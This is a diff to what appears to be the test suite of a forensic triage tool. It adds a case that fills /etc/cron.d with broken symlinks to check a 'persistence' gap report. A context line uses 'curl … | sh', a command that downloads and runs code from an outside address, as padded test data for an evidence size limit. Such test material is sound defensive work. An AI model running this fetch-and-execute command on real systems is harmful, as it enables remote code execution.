@@ -33,6 +33,14 @@ def many_findings(root, n):
     return len(findings(root)) < n
 
 
+@case("AREA_GAPS_MAX")
+def many_gaps(root, n):
+    write(root, "/etc/cron.d/a")
+    for i in range(n):
+        (root / f"etc/cron.d/{i}").symlink_to("/gone")
+    return gap(root, "triage", about="1 more gaps in the area 'persistence'")
+
+
 @case("EVIDENCE_BYTES_MAX")
 def evidence(root, n):
     command = "curl -s http://203.0.113.9/x | sh -s ".ljust(n, "a")
